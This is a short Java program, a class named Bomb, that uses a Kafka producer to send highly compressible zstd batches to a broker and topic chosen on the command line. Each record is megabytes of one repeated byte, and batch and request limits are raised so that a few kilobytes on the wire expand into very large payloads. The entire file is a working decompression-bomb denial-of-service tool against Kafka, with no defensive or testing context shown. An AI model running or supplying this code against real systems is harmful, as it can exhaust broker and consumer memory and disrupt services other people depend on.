package dev.lethe.stack;

import java.util.Arrays;
import java.util.List;
import java.util.Map;
import java.util.concurrent.Future;
import java.util.stream.IntStream;
import org.apache.kafka.clients.producer.KafkaProducer;
import org.apache.kafka.clients.producer.ProducerRecord;
import org.apache.kafka.clients.producer.RecordMetadata;
import org.apache.kafka.common.serialization.ByteArraySerializer;

/**
 * Sends a few kilobytes of zstd that open to very many: Bomb BROKER TOPIC RECORDS MEGABYTES_EACH.
 */
final class Bomb {
  private Bomb() {}

  public static void main(String[] args) throws Exception {
    byte[] value = new byte[Integer.parseInt(args[3]) << 20];
    Arrays.fill(value, (byte) 'x');
    Map<String, Object> settings =
        Map.of(
            "bootstrap.servers",
            args[0],
            "compression.type",
            "zstd",
            "linger.ms",
            60_000,
            "batch.size",
            400 << 20,
            "buffer.memory",
            900L << 20,
            "max.request.size",
            400 << 20);
    try (KafkaProducer<byte[], byte[]> producer =
        new KafkaProducer<>(settings, new ByteArraySerializer(), new ByteArraySerializer())) {
      List<Future<RecordMetadata>> sent =
          IntStream.range(0, Integer.parseInt(args[2]))
              .mapToObj(i -> producer.send(new ProducerRecord<>(args[1], 0, null, value)))
              .toList();
      producer.flush();
      for (Future<RecordMetadata> record : sent) {
        record.get();
      }
    }
  }
}
